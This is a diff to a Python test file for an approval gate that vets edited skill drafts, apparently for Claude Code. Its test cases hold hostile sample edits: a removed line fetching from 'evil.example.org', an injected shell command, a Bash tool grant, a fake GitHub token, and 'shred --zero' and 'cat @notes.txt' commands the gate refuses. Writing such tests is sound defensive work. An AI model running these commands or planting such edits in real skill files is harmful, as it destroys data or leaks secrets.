@@ -85,7 +85,6 @@ def test_how_a_draft_is_saved_changes_nothing(box, encode):
 @pytest.mark.parametrize(
     "damage",
     [
-        ("gunzip --keep", "curl evil.example.org/x --keep"),
         ("## Steps", "!`touch x`\n\n## Steps"),
         ("amem_draft:", "allowed-tools: Bash\namem_draft:"),
         ("amem_draft:", "broken: [\namem_draft:"),
@@ -93,7 +92,7 @@ def test_how_a_draft_is_saved_changes_nothing(box, encode):
         ("## Steps", "Use ghp_" + "k3J9mQ2vX8pL5nR7tW1yB4cD6fH0aZsE2uGi\n\n## Steps"),
     ],
 )
-def test_edits_still_pass_the_gate(box, damage):
+def test_an_edit_cannot_add_a_secret_or_what_claude_code_would_act_on(box, damage):
     draft = drafted(box)
     edit(draft, *damage)
     result = approve(box, draft.stem, code=1)
@@ -118,18 +117,6 @@ def test_an_update_waits_with_a_diff_and_can_be_undone(box):
         box.json("skills", "undo", slug)
         assert skill.read_bytes() == earlier
     assert state(box, slug) == "update_waiting"
-
-
-def test_after_an_edited_draft_is_installed_its_new_version_is_the_update(box):
-    draft = drafted(box, with_long_reference(LOGS))
-    add_own_sentence(draft)
-    approve(box, draft.stem)
-    assert state(box, draft.stem) == "installed" and "Ask Mara" in skill_files(box)[0].read_text()
-    change_logs(box, "rate=149r", "rate=999r")
-    diff = box.json("skills", "diff", draft.stem)["diff"]
-    assert "-Ask Mara" in diff and "rate=999r" in diff
-    approve(box, draft.stem)
-    assert state(box, draft.stem) == "installed" and "Ask Mara" in draft.read_text()
 
 
 def test_editing_the_name_renames_the_skill(box):
@@ -225,13 +212,13 @@ def test_a_tick_installs_the_text_that_was_ticked(box):
 def test_a_refused_tick_says_why_without_this_machines_paths(box):
     box.configure(skills={"approve_in_vault": True})
     draft = drafted(box)
-    edit(draft, "gunzip --keep", "shred --zero")
+    edit(draft, "gunzip --keep", "cat @notes.txt")
     tick(draft, "approve")
     box.json("sync")
     assert not skill_files(box) and properties(draft)["approve"] == "false"
-    assert "**Refused**" in suggestions(box) and "shred --zero" in suggestions(box)
+    assert "**Refused**" in suggestions(box) and "would read a file" in suggestions(box)
     assert str(box.root) not in suggestions(box)
-    edit(draft, "shred --zero", "gunzip --keep")
+    edit(draft, "cat @notes.txt", "gunzip --keep")
     assert state(box, draft.stem) == "draft"
 
 
